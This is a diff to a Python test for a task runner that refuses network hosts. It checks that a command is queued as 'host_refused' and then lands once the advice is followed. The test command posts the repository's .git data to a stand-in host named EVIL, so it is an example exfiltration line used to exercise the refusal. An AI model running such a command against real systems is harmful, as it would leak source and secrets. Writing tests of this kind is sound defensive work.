@@ -40,7 +40,7 @@ def checks_of(yard, *arguments):
 def test_a_gate_that_is_refused_on_the_target_waits_with_a_line_that_works(internet, tmp_path, make):
     internet.site(DATA, EVIL)
     yard = make(gates={"test": f"{GET} {DATA}/hello"})
-    yard.add("one", f"{GET} -d @.git {EVIL} || echo new > a.txt")
+    yard.add("one", f"{GET} -d @.git {EVIL} || cat > briefing.txt")
     yard.run_task()
     task = yard.client.get("one")
     assert (task.state, task.reason.code, task.refused_hosts) == ("queued", "host_refused", [EVIL, DATA])
@@ -54,6 +54,7 @@ def test_a_gate_that_is_refused_on_the_target_waits_with_a_line_that_works(inter
     follow_the_advice(yard, task.reason.message)
     task = yard.wait("one")
     assert (task.state, task.round) == ("landed", 1)
+    assert "Other names are not found" in yard.show("briefing.txt")
 
 
 @pytest.mark.slow
